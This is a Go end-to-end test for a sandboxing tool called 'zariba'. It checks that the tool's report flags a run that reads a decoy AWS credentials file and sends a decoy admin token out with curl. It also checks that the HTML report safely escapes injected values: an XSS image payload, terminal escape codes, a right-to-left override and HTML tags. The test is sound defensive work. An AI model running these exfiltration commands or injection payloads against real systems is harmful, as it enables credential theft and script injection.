package e2e

import (
	"bytes"
	"context"
	"encoding/json"
	"os"
	"strings"
	"testing"
	"unicode"
	"unicode/utf8"

	"github.com/chromedp/cdproto/emulation"
	"github.com/chromedp/chromedp"

	"github.com/zariba-sandbox/zariba/internal/story"
	"github.com/zariba-sandbox/zariba/internal/testneed"
)

// browser is a tab of Chromium. It adds --no-sandbox by itself, and only as root.
type browser struct {
	*world
	ctx context.Context
}

func (w *world) newBrowser() browser {
	w.Helper()
	ctx, cancel := context.WithTimeout(context.Background(), patience)
	ctx, stop := chromedp.NewExecAllocator(ctx, append(chromedp.DefaultExecAllocatorOptions[:],
		chromedp.ExecPath(testneed.Program(w, "chromium")), chromedp.WSURLReadTimeout(patience),
		chromedp.DisableGPU, chromedp.Flag("disable-quic", true), chromedp.Flag("disable-component-update", true))...)
	ctx, closeTab := chromedp.NewContext(ctx)
	w.Cleanup(func() {
		closeTab()
		stop()
		cancel()
	})
	return browser{w, ctx}
}

func (w *world) browse(file string) browser {
	w.Helper()
	b := w.newBrowser()
	w.check(chromedp.Do(b.ctx, chromedp.EmulateViewport(1280, 900), chromedp.Navigate("file://"+w.path(file))))
	return b
}

// holds checks that each JavaScript expression is true.
func (b browser) holds(expressions ...string) {
	b.Helper()
	for _, expression := range expressions {
		if ok, err := chromedp.Run(b.ctx, chromedp.Evaluate[bool](expression)); err != nil || !ok {
			b.Errorf("%s is %v (%v)", expression, ok, err)
		}
	}
}

func (b browser) emulate(media, scheme string) {
	b.Helper()
	_, err := chromedp.Call(b.ctx, emulation.SetEmulatedMedia, emulation.SetEmulatedMediaParams{
		Media: media, Features: []*emulation.MediaFeature{{Name: "prefers-color-scheme", Value: scheme}},
	})
	b.check(err)
}

func TestReportOfARunThatChoosesItsWords(t *testing.T) {
	t.Parallel()
	w := newUserWorld(t)
	w.needs("curl")
	n := w.internet()
	api := n.serve("api.example.test", nil)
	w.sh(`odd=$(printf '<img src=x onerror=alert(1)>"\033[2J\342\200\256\377\n<script>')
		curl -s https://api.example.test/fine
		touch "$odd"; cp /bin/cat "./$odd.exe"; "./$odd.exe" "$odd" ~/.aws/credentials >/dev/null
		/bin/true "</code></details><h1>$(head -c 100000 /dev/zero | tr '\0' w)"
		curl -s "https://api.example.test/?k=$ADMIN_TOKEN"; curl -s https://other.example.test/; :`,
		n.policy("decoys: [{file: ~/.aws/credentials, kind: aws}, {env: ADMIN_TOKEN, kind: github}]"), "--allow=api.example.test", "--name=odd", "--label=by=<b>me").exits(0)
	api.got("GET /fine")

	text := w.zariba("report", "odd").exits(0).says("decoy-used", "decoy-read", "api.example.test", `\x1b[2J\u202e\xff\n<script>`, "└─ ").stdout
	if !utf8.ValidString(text) || len(text) > 30000 || strings.ContainsFunc(text, func(r rune) bool { return r != '\n' && !unicode.IsPrint(r) }) {
		t.Errorf("the text is not short and inert: %q", text)
	}
	var report story.Report
	w.check(json.Unmarshal([]byte(w.zariba("report", "odd", "--format=json").exits(0).stdout), &report))
	if f := report.Findings[0]; f.Rule != "decoy-used" || f.Response != "isolate" || !strings.Contains(outline(f.Chain), "curl < sh") || report.Integrity.State != story.Intact {
		t.Errorf("the gravest finding is %+v, by way of %s; the log is %+v", f, outline(f.Chain), report.Integrity)
	}
	w.zariba("report", "odd", "--format=pdf").exits(125).says("takes text, html or json")
	w.check(os.Symlink(w.home+"/other", w.path("link.html")))
	w.zariba("report", "odd", "-o", "link.html").exits(125).says("symbolic link")
	w.zariba("report", "odd", "-o", "odd.HTML").exits(0).prints("")
	w.isPrivateFile("odd.HTML")

	b := w.browse("odd.HTML")
	const background = `getComputedStyle(document.body).backgroundColor`
	b.emulate("screen", "light")
	b.holds(
		`document.title == "Zariba report: odd" && document.compatMode == "CSS1Compat"`,
		background+` == "rgb(245, 246, 248)"`, // so the policy admits the style
		`!document.querySelector("img, script, [onerror], [style], [src], dd b") && document.querySelectorAll("h1").length == 1`,
		`[...document.querySelectorAll("[href]")].every(a => document.querySelector(a.getAttribute("href")))`,
		`performance.getEntriesByType("resource").length == 0`,
		`document.querySelector("#processes").innerText.includes("<img src=x onerror=alert(1)>")`,
		`document.querySelector("#files").innerText.includes("\\x1b[2J\\u202e\\xff\\n<script>")`,
		`/critical\s+decoy-used[^]*isolate[^]*set off by[^]*curl/i.test(document.querySelector("#findings details").innerText)`,
		`document.documentElement.scrollWidth <= innerWidth`,
		`{ const s = document.createElement("script"); s.text = "window.ran = true"; document.body.append(s); !window.ran }`,
	)

	b.check(chromedp.Do(b.ctx, chromedp.KeyEvent("\t\r\t")))
	b.holds(`document.activeElement == document.querySelector("#findings summary")`, `document.activeElement.parentNode.open`)
	b.check(chromedp.Do(b.ctx, chromedp.KeyEvent("\r"), chromedp.EmulateViewport(380, 800)))
	const chainShows = `document.querySelector("#findings .chain").checkVisibility()`
	b.holds("!"+chainShows, `document.documentElement.scrollWidth <= 380`)

	b.emulate("screen", "dark")
	b.holds(background + ` == "rgb(14, 18, 23)"`)
	b.emulate("print", "dark")
	b.holds(background+` == "rgb(255, 255, 255)"`, chainShows)
	if pdf, err := chromedp.Run(b.ctx, chromedp.PrintToPDF()); err != nil || !bytes.HasPrefix(pdf, []byte("%PDF")) {
		t.Errorf("printing gives %d bytes, %v", len(pdf), err)
	}
}
